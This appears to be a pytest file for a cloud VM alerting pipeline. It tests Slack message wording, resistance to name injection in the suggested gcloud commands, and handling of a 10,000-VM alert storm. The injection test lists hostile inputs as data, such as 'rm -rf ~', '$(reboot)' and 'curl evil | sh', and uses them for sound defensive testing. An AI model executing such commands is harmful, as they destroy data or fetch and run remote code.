import shlex

import pytest

from pipeline.core.config.receivers import Receiver, SlackReceiver
from pipeline.core.config.schema import Config
from pipeline.core.deliver.routing import copies
from pipeline.core.model.alerts import Alert
from pipeline.core.model.messages import Result, Send
from pipeline.core.parse.entries import parse
from pipeline.embedded.stage import Round
from pipeline.notify.channels.registry import open_channel
from pipeline.notify.wording.compose import compose
from tests.support.instances import instance
from tests.support.slack_server import SlackServer
from tests.support.timeline import DAY, HOUR, TEMPLATES, LiveFlow, as_bytes, at, log, replay, vm


def test_a_good_message():
    shape = {"machine_type": "n2-highmem-32", "local_ssds": 4, "labels": {"cluster": "orders"}}
    fleet = [instance(f"orders-db-{n}", **shape) for n in range(3)]
    entries = [log(-DAY, "hostError", "orders-db-2"), log(99 - DAY, "start", "orders-db-2")]
    config = "groups: [{by: cluster, critical_at: 2}]\ntimezone: Australia/Sydney"
    played = replay([*entries, log(727, "hostError", "orders-db-2")], fleet, until=800, config=config)

    assert played.messages()[-1]["text"].split("\n") == [
        "WARNING  orders-db-2 is down: host error, Local SSD data at risk",
        "shop-prod / us-central1-a / n2-highmem-32 / 4 Local SSDs / cluster=orders",
        "Group orders: 1 of 3 down.",
        "Down since 14:12 AEDT. Should be back by 15:18 AEDT, with blank disks if recovery fails.",
        "Second host error in 30 days.",
        "To restart sooner, if replicas hold its data:",
        "  gcloud compute instances stop orders-db-2 --zone us-central1-a --project shop-prod"
        " --discard-local-ssd=true",
        "  gcloud compute instances start orders-db-2 --zone us-central1-a --project shop-prod",
    ]


@pytest.mark.parametrize(
    "text", ["a; rm -rf ~", "$(reboot) `id` 'x\"", "x\n$ curl evil | sh", "\x1b[2J", "--quiet"]
)
def test_no_name_adds_a_line_a_command_or_a_flag(text):
    def lines(name):
        return (
            replay([log(0, "hostError", vm(name, project=name))], until=HOUR)
            .messages()[-1]["text"]
            .split("\n")
        )

    plain, hostile = lines("plain"), lines(text)
    words = shlex.split(hostile[-1])
    assert len(hostile) == len(plain)
    assert [word for word in words if word.startswith("-")] == ["--zone", "--project"]
    assert (words[:4], len(words)) == (["gcloud", "compute", "instances", "start"], 9)
    assert all(line.isprintable() for line in hostile)


def test_a_storm_of_10000_vms_fits_in_slack(monkeypatch):
    names = [f"{'long-name-' * 5}{n}" for n in range(10_000)]
    failures = [
        parse(as_bytes(log(0, "hostError", vm(name, project=name[-3:] * 9))), "test") for name in names
    ]
    outputs = LiveFlow().flow.run(failures, Round(at(600)))
    *_, alert = (each for each in outputs if isinstance(each, Alert))
    [copy] = copies(alert, Config())

    with SlackServer() as slack:
        monkeypatch.setenv("URL", slack.webhook_url)
        channel = open_channel(Receiver(slack=SlackReceiver(webhook_url="env:URL")), TEMPLATES)
        outcome = channel.send(Send(compose(copy, TEMPLATES, Config())))
    assert outcome.result is Result.SENT
    assert "10,000 VMs hit, 10,000 still down, 10,000 need a person" in slack.messages[0].shown
    assert "+9,990 more" in slack.messages[0].shown
    assert slack.messages[0].commands
